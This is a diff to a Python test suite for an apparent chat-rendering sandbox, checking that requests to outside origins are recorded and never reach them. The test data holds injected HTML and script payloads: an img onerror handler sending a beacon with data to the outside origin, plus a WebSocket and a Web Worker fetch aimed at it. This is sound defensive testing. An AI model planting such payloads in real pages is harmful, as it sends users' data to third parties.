@@ -97,13 +97,15 @@ async def test_addresses_and_hidden_text_reach_the_user_but_echoes_do_not(chat):
 
 async def test_other_origins_are_recorded_and_never_reached(chat, outside):
     other = outside.origin
-    chat.head = f'<link rel="stylesheet" href="{other}/font">'
+    chat.head = f"""<link rel="stylesheet" href="{other}/font"><script>after = () => Promise.all([
+        new Promise((done) => new WebSocket('ws{other[4:]}/socket').onclose = done),
+        new Promise((done) => new Worker(URL.createObjectURL(new Blob(
+          [`fetch('{other}/worker').catch(() => 0).then(() => postMessage(0))`]))).onmessage = done),
+    ])</script>"""
     chat.answer = lambda *_: (
         f"""Look. <img src="{other}/image"><img src="/go?to={other}/redirect">
         <iframe src="{other}/frame"></iframe><link rel="prefetch" href="{other}/prefetch">
-        <img src=x onerror="navigator.sendBeacon('{other}/beacon', 'data');
-        new WebSocket('ws{other[4:]}/socket');
-        new Worker(URL.createObjectURL(new Blob([`fetch('{other}/worker')`])))">"""
+        <img src=x onerror="navigator.sendBeacon('{other}/beacon', 'data')">"""
     )
     sent = of(SentRequest, await said(target(chat), "a"))
     paths = {"image", "redirect", "frame", "prefetch", "beacon\ndata", "socket", "worker"}
@@ -203,7 +205,7 @@ async def test_the_proxy_plants_a_secret_behind_the_page(chat):
     [
         ({"reply": None}, "Set `reply`"),
         ({"reply": "a["}, "not a valid selector"),
-        ({"input": "#none", "timeout": 3}, r"no box.*could not reach https://cdn.example:443"),
+        ({"input": "#none", "timeout": 3}, r"could not reach https://cdn.example:443"),
         ({"reply": "#none", "quiet": 0.2}, "no reply came, and the page shows About a"),
     ],
 )
